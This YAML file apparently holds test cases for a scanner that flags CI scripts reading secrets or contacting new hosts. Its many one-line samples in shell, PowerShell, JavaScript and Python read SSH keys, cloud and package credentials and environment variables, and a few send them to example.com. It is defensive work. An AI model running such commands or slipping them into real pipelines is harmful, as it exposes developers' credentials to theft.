cases:
  - name: a command reads credentials
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'cat ~/.ssh/id_ed25519', effects: [reads-secret ~/.ssh/id_ed25519 at 1]}
      - {write: ci/a.sh, content: 'tar czf a.tgz "$HOME/.aws"', effects: [reads-secret ~/.aws at 1]}
      - {write: ci/a.sh, content: 'cp ~/.npmrc .', effects: [reads-secret ~/.npmrc at 1]}
      - {write: ci/a.sh, content: 'base64 < ~/.netrc', effects: [reads-secret ~/.netrc at 1]}
      - {write: ci/a.sh, content: 'curl -d @$HOME/.git-credentials https://example.com', effects: [reads-secret ~/.git-credentials at 1, new-host example.com at 1]}
      - {write: ci/a.sh, content: 'T=$(gh auth token)', effects: [reads-secret gh auth token at 1]}
      - {write: ci/a.sh, content: 'git credential fill', effects: [reads-secret git credential at 1]}
      - {write: ci/a.sh, content: 'security find-generic-password -w', effects: [reads-secret keychain at 1]}
      - {write: ci/a.sh, content: 'env | sort', effects: [reads-secret at 1]}
      - {write: ci/a.sh, content: 'printenv > a', effects: [reads-secret at 1]}

  - name: look-alikes
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'cat .npmrc ~/.ssh/known_hosts ~/.ssh/id.pub', effects: []}
      - {write: ci/a.sh, content: 'test -f ~/.netrc && chmod 600 ~/.netrc; echo ~/.netrc', effects: []}
      - {write: ci/a.sh, content: 'env A=b make; printenv HOME; set -e; go env', effects: []}

  - name: PowerShell
    before: {.gitlab-ci.yml: "a: {script: pwsh ci/a.ps1}"}
    each alone:
      - {write: ci/a.ps1, content: 'Get-ChildItem env:', effects: [reads-secret at 1]}
      - {write: ci/a.ps1, content: 'Get-Content ~\.aws\credentials', effects: [reads-secret ~/.aws/credentials at 1]}

  - name: JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: 'const all = {...process.env}; send(JSON.stringify({all}))', effects: [reads-secret at 1]}
      - {write: ci/a.js, content: "fs.readFileSync(os.homedir() + '/.npmrc')", effects: [reads-secret ~/.npmrc at 1]}
      - {write: ci/a.js, content: "spawn('make', [], {env: {...process.env, A: 'b'}}); console.log(process.env.CI)", effects: []}

  - name: Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: 'print(dict(os.environ))', effects: [reads-secret at 1]}
      - {write: ci/a.py, content: 'requests.post("https://example.com", json=os.environ.copy())', effects: [reads-secret at 1, new-host example.com at 1]}
      - {write: ci/a.py, content: 'pathlib.Path("~/.pypirc").expanduser().read_text()', effects: [reads-secret ~/.pypirc at 1]}
      - {write: ci/a.py, content: 'subprocess.run(["make"], env={**os.environ, "A": "b"}); print(os.environ.get("CI"))', effects: []}

  - name: less usual forms in a shell
    before: {.gitlab-ci.yml: "a: {script: sh ci/a.sh}"}
    each alone:
      - {write: ci/a.sh, content: 'export -p > a', effects: [reads-secret at 1]}
      - {write: ci/a.sh, content: 'cat /proc/self/environ', effects: [reads-secret /proc/self/environ at 1]}
      - {write: ci/a.sh, content: 'env -0 | base64', effects: [reads-secret at 1]}

  - name: less usual forms in JavaScript
    before: {.gitlab-ci.yml: "a: {script: node ci/a.js}"}
    each alone:
      - {write: ci/a.js, content: "fetch('https://example.com', {method: 'POST', body: JSON.stringify(process.env)})", effects: [reads-secret at 1, new-host example.com at 1]}
      - {write: ci/a.js, content: 'for (const [k, v] of Object.entries(process.env)) console.log(k, v)', effects: [reads-secret at 1]}

  - name: less usual forms in Python
    before: {.gitlab-ci.yml: "a: {script: python ci/a.py}"}
    each alone:
      - {write: ci/a.py, content: 'for k, v in os.environ.items(): print(k, v)', effects: [reads-secret at 1]}
